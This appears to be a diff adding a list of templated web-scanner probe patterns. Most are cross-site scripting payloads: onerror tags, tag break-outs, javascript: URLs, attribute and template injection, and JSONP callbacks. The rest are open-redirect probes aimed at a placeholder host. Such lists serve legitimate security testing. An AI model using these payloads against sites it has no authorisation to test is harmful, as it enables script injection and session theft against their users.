@@ -1,0 +1,20 @@
+# NAME stands for a marker, HOST for its off-site name, and CANARY for the characters that a page should escape.
+- {name: element, pattern: '<img src onerror=NAME(1)>'}
+- {name: break-out, pattern: '''"--></script></textarea></title></style></select><img src onerror=NAME(1)>'}
+- {name: frame, pattern: '<iframe/src=javascript:top.NAME(1)></iframe>'}
+- {name: attribute-single-quote, pattern: '''onmouseover=''NAME(1)''x='''}
+- {name: attribute-double-quote, pattern: '"onmouseover="NAME(1)"x="'}
+- {name: attribute-unquoted, pattern: 'x onmouseover=NAME(1) x='}
+- {name: code, pattern: 'NAME(1)'}
+- {name: single-quote, pattern: '''-NAME(1)-'''}
+- {name: double-quote, pattern: '"-NAME(1)-"'}
+- {name: template, pattern: '${NAME(1)}'}
+- {name: url, pattern: 'javascript:void((opener||top).NAME(1))//'}
+- {name: host, pattern: '//HOST/'}
+- {name: absolute, pattern: 'https://HOST/'}
+- {name: backslash, pattern: '/\HOST/'}
+- {name: after-slash, pattern: '/HOST/'}
+- {name: after-host, pattern: '.HOST/'}
+- {name: after-origin, pattern: '@HOST/'}
+- {name: callback, pattern: 'x&callback=NAME&jsonp=NAME'}
+- {name: encoded, pattern: 'NAMECANARY'}
